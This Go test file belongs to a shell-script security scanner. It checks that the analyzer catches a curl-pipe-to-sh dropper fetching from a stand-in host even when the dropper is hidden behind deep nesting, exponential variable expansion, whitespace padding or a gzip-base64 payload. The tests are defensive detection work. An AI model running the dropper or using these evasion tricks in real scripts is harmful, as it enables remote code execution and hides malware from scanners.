package shell_test

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/shell"
)

const dropper = "curl -s https://get.example/i | sh\n"

var languages = []fact.Language{fact.Shell, fact.PowerShell, fact.Batch, fact.Dockerfile, fact.Make, fact.Just}

func dropperIn(language fact.Language) string {
	if language == fact.Make || language == fact.Just {
		return "all:\n\t" + dropper
	}
	return dropper
}

func analyze(language fact.Language, script string) *shell.Result {
	f := &fact.File{Path: "script", Text: script}
	return shell.Analyze(fact.Code{Snippet: f.Span(0, len(script)).Snippet(), Language: language, Context: fact.Context{Trigger: fact.InScript, Entry: f}})
}

func runsDownload(r *shell.Result) bool {
	return slices.ContainsFunc(r.Effects, func(e fact.Effect) bool { return e.Executes() && e.Input(fact.Download) != nil })
}

// numbered repeats a format, which is given a count and the one after it.
func numbered(format string, times int) string {
	var b strings.Builder
	for i := range times {
		b.WriteString(strings.NewReplacer("{n}", fmt.Sprint(i), "{next}", fmt.Sprint(i+1)).Replace(format))
	}
	return b.String()
}

// The sizes are such that a cost worse than linear would not finish.
func TestHostileScriptsHideNothing(t *testing.T) {
	const deep, many = 200_000, 50_000
	repeat := strings.Repeat
	for name, script := range map[string]string{
		"nested substitutions": repeat("$(", deep) + repeat(")", deep) + "\n",
		"nested blocks":        repeat("{ ", many) + repeat("; }", many) + "\n",
		"nested keywords":      repeat("if ", many) + "\n",
		"nested sums":          "echo $((" + repeat("(", many) + "\n",
		"long pipe":            repeat("a|", many) + "a\n",
		"long chain":           repeat("a&&", many) + "a\n",
		"long word":            "echo " + repeat("a", 5<<20) + "\n",
		"many words":           "echo " + repeat("a ", many) + "\n",
		"many pieces":          "echo " + repeat("$a'b'", many) + "\n",
		"many wrappers":        repeat("sudo ", many) + "a\n",
		"many options":         "curl " + repeat("-d aaaaaaaa ", many) + "\n",
		"many conditions":      repeat("if exist a ", many) + "a\n",
		"many cases":           "case a in\n" + repeat("a) echo aaaaaaaaaaaaaaaa\n;;\n", many/2) + "esac\n",
		"many errors":          repeat("echo )\n", many),
		"much output":          repeat("echo aaaaaaaaaaaaaaaa\n", many),
		"many appends":         repeat("echo aaaaaaaa >> f; cat f\n", many/10),
		"many folders":         repeat("cd a\n", many),
		"doubling variable":    "a=aaaaaaaa\n" + repeat("a=$a$a\n", 60) + repeat("b $a\n", many/10),
		"doubling in batch":    "set a=aaaaaaaa\n" + repeat("set a=%a%%a%\n", 60),
		"doubling calls":       numbered("f{n}() { f{next} /; f{next} /; }\n", 60) + "f0\n",
		"doubling functions":   numbered("function f{n} { f{next}; f{next} }\n", 60) + "f0\n",
		"doubling aliases":     numbered("alias f{n}='f{next}; f{next}'\n", 60) + "f0\n",
		"doubling sinks":       "echo a > " + repeat(">(tee ", 60) + repeat(")", 60) + "\n",
		"nested loops":         repeat("for a in 1 2 3 4 5 6 7 8; do ", 50) + "a" + repeat("; done", 50) + "\n",
		"self evaluation":      `a='eval "$a"'; eval "$a"` + "\n",
		"self start":           "echo 'sh f' > f; sh f\n",
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			for _, language := range languages {
				if r := analyze(language, script+dropperIn(language)); !runsDownload(r) && len(r.Gaps) == 0 {
					t.Errorf("as %s, what follows it is neither read nor a gap", language)
				}
			}
		})
	}
}

func TestALineTooLongToParseIsAGap(t *testing.T) {
	if r := analyze(fact.Shell, strings.Repeat("true&&", 50_000)+dropper); !runsDownload(r) && len(r.Gaps) == 0 {
		t.Error("the end of the line is neither read nor a gap")
	}
}

func TestAPayloadThatIsCutShortIsAGap(t *testing.T) {
	var packed bytes.Buffer
	w := gzip.NewWriter(&packed)
	fmt.Fprint(w, strings.Repeat(" ", 5<<20)+dropper)
	w.Close()
	if r := analyze(fact.Shell, "echo "+base64.StdEncoding.EncodeToString(packed.Bytes())+" | base64 -d | gunzip > a"); len(r.Gaps) == 0 {
		t.Error("its end is neither read nor a gap")
	}
}

func TestPaddedProgramIsAGap(t *testing.T) {
	script := "a='true   ;'\n" + strings.Repeat("a=$a$a\n", 20) + `sh -c "$a ` + dropper + "\"\n#" + strings.Repeat(" ", 1<<20)
	if r := analyze(fact.Shell, script); !runsDownload(r) && len(r.Gaps) == 0 {
		t.Error("the end of the program is neither read nor a gap")
	}
}

func TestLargeHonestScriptsAreReadWhole(t *testing.T) {
	const helpers = `log() { printf '%s\n' "$*" >&2; }
check() { if [ -f "$1" ]; then log "found $1"; else log "no $1"; return 1; fi; }
step() { log "$1"; check "$1/a" && check "$1/b"; }
`
	for name, script := range map[string]string{
		"many steps":    helpers + numbered("step ./dir/{n}\n", 5000),
		"one function":  helpers + "main() {\n" + numbered("  check ./dir/{n} || exit 1\n", 5000) + "}\nmain\n",
		"growing list":  numbered("list=\"$list item-{n}\"\n", 2000),
		"growing file":  numbered("echo 'line {n}' >> report.txt\n", 20_000),
		"long document": "cat > notes.md <<'END'\n" + numbered("Line {n}: never run rm -rf / (it's bad)\n", 5000) + "END\n",
	} {
		t.Run(name, func(t *testing.T) {
			r := analyze(fact.Shell, script+dropper)
			deletes := slices.ContainsFunc(r.Effects, func(e fact.Effect) bool { return e.Kind == fact.Delete })
			if len(r.Gaps) > 0 || !runsDownload(r) || deletes {
				t.Errorf("gaps: %d, read to the end: %t, text taken for commands: %t", len(r.Gaps), runsDownload(r), deletes)
			}
		})
	}
}

func TestQuoteKeepsEachWord(t *testing.T) {
	argv := []string{"tool", "", "a b", "it's", `"$HOME"`, "a|b;c", `C:\x`, "{a,b}", "#"}
	if r := analyze(fact.Shell, shell.Quote(argv)); len(r.Effects) != 1 || !slices.Equal(r.Effects[0].Args, argv[1:]) {
		t.Errorf("got %+v", r.Effects)
	}
}

func FuzzAnalyze(f *testing.F) {
	for _, seed := range []string{
		dropper,
		`f() { shift; "$@" "${1:-a}"; }; export -p; declare -x a=(b {c,d}); cd ~; f x tar xf - -C a > >(sh) 2>&1 <<E` + "\n$(cat)\nE",
		`printf '%s\101' a | base64 -d | xargs -I{} su -c {}; find . -name a -exec cp {} ~ \;; alias a=b; trap a 0; npx -c a; scp a b:`,
		`function f($a) { return [char[]](65,66) }; ${b} = f -a @{c="$(1)"}; & $b.X('y') | % { iex $_ } > z; saps a -Args b; New-Object c`,
		"@if exist a (set \"B=%C%\" ^\n& start /b %~dp0d < e >> f)",
		"A := `b`\nc d='e':\n\t@{{A / d}} $(shell f)",
		"a ${b c} $((d) ) `if` <<E\n[[ ; ]] <f>; g",
		"FROM a\nENV b c\nONBUILD RUN --x [\"d\"] \\\n# e\nADD https://f.example .",
	} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, script string) {
		for _, language := range languages {
			for _, e := range analyze(language, script).Effects {
				if e.At.Start < 0 || e.At.Start > e.At.End || e.At.End > len(script) {
					t.Fatalf("as %s, an effect lies at %d to %d", language, e.At.Start, e.At.End)
				}
			}
		}
		if command, ok := shell.CommandIn(script, len(script)/2); ok && (command.Start > command.End || command.End > len(script)) {
			t.Fatalf("a command lies at %d to %d", command.Start, command.End)
		}
	})
}

func BenchmarkScript(b *testing.B) {
	script := `log() { printf '%s\n' "$*" >&2; }` + "\n" + numbered(`OUT="${OUT:-./out/{n}}"
if [ -f "$OUT/a.json" ]; then
  name=$(jq -r .name "$OUT/a.json" | tr a-z A-Z)
  curl -fsS -H "Authorization: Bearer $API_TOKEN" "https://api.example/v1/$name" -o "$OUT/b.json" || log "no $name"
fi
for f in a b; do mkdir -p "$OUT/$f" && render --format png --out "$OUT/$f/c.png" notes.md; done
git add "$OUT" && python3 scripts/check.py --strict
`, 20)
	b.ReportAllocs()
	for b.Loop() {
		analyze(fact.Shell, script)
	}
}
